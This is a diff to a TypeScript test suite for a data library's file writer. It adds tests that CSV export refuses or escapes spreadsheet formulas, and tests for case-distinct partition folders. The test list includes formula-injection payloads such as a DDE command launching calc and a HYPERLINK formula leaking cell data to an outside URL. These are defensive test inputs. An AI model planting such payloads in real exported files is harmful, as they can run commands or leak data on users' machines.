@@ -5,6 +5,7 @@ import {
   existsSync,
   lstatSync,
   readFileSync,
+  readdirSync,
   statSync,
   symlinkSync,
 } from 'node:fs';
@@ -14,7 +15,7 @@ import { PassThrough } from 'node:stream';
 import { text } from 'node:stream/consumers';
 import fc from 'fast-check';
 import { from, localStore, lt, memoryStore, openDataset, s3Store, t, write } from 'lancewright';
-import { collect, filesIn, freshPath, ids, range, written } from '../support/datasets';
+import { byId, collect, filesIn, freshPath, ids, range, written } from '../support/datasets';
 import { fileOf, imported } from '../support/files';
 import { py } from '../support/pylance';
 import { faultyS3, freshUrl, openUploads, s3 } from '../support/s3';
@@ -49,7 +50,7 @@ test.each(FORMATS)('random rows come back from %s the same', async (format) => {
         rows.map(({ input }) => input),
         { schema },
       );
-      expect(await scan.toFile(file, { compression: codec })).toMatchObject({
+      expect(await scan.toFile(file, { compression: codec, ...(format === 'csv' && { escapeFormulas: false }) })).toMatchObject({
         rowsWritten: count,
         files: [file],
       });
@@ -101,15 +102,79 @@ test("CSV's options", async () => {
   expect(await textOf(scan, { format: 'csv', header: false })).toBe('NULL,2026-01-31T10:05:00.000Z,\n');
 });
 
-test('escapeFormulas disarms text and names, and leaves numbers', async () => {
-  const scan = await scanOf(
-    ['=1+1', '+a', '-b', '@c', '\t=d', ' =e', 'f=g'].map((s) => ({ '=name': s, n: -1 })),
-  );
-  const lines = [
-    `"'=name",n`,
-    ...[`"'=1+1"`, `"'+a"`, `"'-b"`, `"'@c"`, `"'\t=d"`, `"' =e"`, 'f=g'].map((cell) => `${cell},-1.0`),
+describe('formulas in CSV', () => {
+  const FORMULAS = [
+    '=1+1',
+    ' \t=A1',
+    '＝1+1',
+    '=HYPERLINK("http://example.com/?"&A1)',
+    '+1+1',
+    '-2*3',
+    '+A1',
+    '@SUM(1,2)',
+    '+IMAGE (B2)',
+    '-WEBSERVICE (CHAR (104))',
+    "-2+3+cmd|' /C calc'!A0",
+    '+Sheet2!A1',
+    'a;=SUM(1,2)',
   ];
-  expect(await textOf(scan, { format: 'csv', escapeFormulas: true })).toBe(`${lines.join('\n')}\n`);
+  const TEXTS = [
+    '@ada',
+    '@ada thanks (again)!',
+    '+1 (555) 010-9999',
+    '+49 30/123456',
+    '- a dash',
+    '- she said "no" (twice)',
+    '-',
+    '--verbose',
+    '-12.5%',
+    '-1e-7',
+    '+/- 3',
+    '=',
+    '=)',
+    '====',
+    'a=b(c)',
+  ];
+
+  test.each(FORMULAS)('%j is refused, unless escapeFormulas says what to do', async (s) => {
+    const [scan, file] = [await scanOf([{ s: 'fine' }, { s }]), freshPath('csv')];
+    await expect(scan.toFile(file)).toFailWith('INVALID_VALUE', /column "s" as a formula/, {
+      option: 'escapeFormulas',
+      path: ['s'],
+    });
+    expect(existsSync(file)).toBe(false);
+    await scan.toFile(file, { escapeFormulas: false });
+    expect(await imported(from.csv(file, { header: true }))).toEqual([{ s: 'fine' }, { s }]);
+
+    await scan.toFile(file, { escapeFormulas: true });
+    const escaped = await imported(from.csv(file, { header: true }));
+    expect(escaped[1].s).toBe(s.startsWith('a;') ? s.replace('=', "'=") : `'${s}`);
+    expect(await (await scanOf(escaped)).toFile(file)).toMatchObject({ rowsWritten: 2 });
+  });
+
+  test('handles, phone numbers and dashes are written as they are', async () => {
+    const [rows, file] = [TEXTS.map((s) => ({ s, n: -1.5 })), freshPath('csv')];
+    await (await scanOf(rows)).toFile(file);
+    expect(await imported(from.csv(file))).toEqual(rows);
+  });
+
+  test('a name is refused too, and the error is about the first formula', async () => {
+    await expect(textOf(await scanOf([{ '=A1': 1 }]), { format: 'csv' })).toFailWith('INVALID_VALUE', /column name/);
+    const scan = await scanOf(range(20_000, (id) => ({ s: id < 9000 ? 'x' : `=${id}` })));
+    await expect(scan.toFile(freshPath('csv'))).toFailWith('INVALID_VALUE', '"=9000"');
+    expect(await textOf(scan, { format: 'ndjson' })).toContain('"=9000"');
+  });
+
+  test('escapeFormulas disarms text and names, and leaves numbers', async () => {
+    const scan = await scanOf(
+      ['=1+1', '+a', '-b', '@c', '\t=d', ' =e', 'f=g'].map((s) => ({ '=name': s, n: -1 })),
+    );
+    const lines = [
+      `"'=name",n`,
+      ...[`"'=1+1"`, `"'+a"`, `"'-b"`, `"'@c"`, `"'\t=d"`, `"' =e"`, 'f=g'].map((cell) => `${cell},-1.0`),
+    ];
+    expect(await textOf(scan, { format: 'csv', escapeFormulas: true })).toBe(`${lines.join('\n')}\n`);
+  });
 });
 
 describe('partitions', () => {
@@ -126,7 +191,23 @@ describe('partitions', () => {
     expect((await py(code, { folder })).slice(0, 7)).toEqual(keys.slice(0, 7));
   });
 
-  test('only the null folder is null', async () => {
+  test('values that differ only in case get folders that differ in more, also when appended', async () => {
+    const [keys, folder] = [['us', 'US', 'Us', 'É', 'é', 'uS', 'us', 'US'], freshPath('out')];
+    const rows = keys.map((key, id) => ({ id, key }));
+    for (const some of [rows.slice(0, 5), rows.slice(5)])
+      await (await scanOf(some)).toFile(folder, { partitionBy: ['key'], append: true });
+    const folders = readdirSync(folder);
+    expect(folders).toContain('key=us');
+    expect([folders.length, new Set(folders.map((name) => name.toLowerCase())).size]).toEqual([6, 6]);
+    expect(byId(await imported(from.file(folder)))).toEqual(rows);
+
+    const code = `import duckdb, pyarrow.dataset as ds
+duck = duckdb.connect().sql("SELECT key FROM read_parquet(?) ORDER BY id", params=[folder + "/*/*"]).fetchall()
+return [ds.dataset(folder, partitioning="hive").to_table().sort_by("id")["key"].to_pylist(), [key for key, in duck]]`;
+    expect(await py(code, { folder })).toEqual([keys, keys]);
+  });
+
+  test("only the null folder is null", async () => {
     const [rows, folder] = [['-', '1', 'NA'].map((key) => ({ id: 1, key })), freshPath('out')];
     await (await scanOf(rows)).toFile(folder, { partitionBy: ['key'] });
     expect(await imported(from.file(folder))).toEqual(rows);
@@ -241,7 +322,7 @@ test('wrong options are refused before anything is written', async () => {
   ).scan();
   const folder = freshPath('out');
   for (const [name, options, message] of [
-    ['a.xlsx', {}, /option format/],
+    ['a.xls', {}, /option format/],
     ['a.parquet', { delimiter: ';' }, /option of csv/],
     ['a.csv', { compression: 'snappy' }, /'gzip' or 'zstd'/],
     ['a.csv', { timestampFormat: '%Q' }, /strftime/],
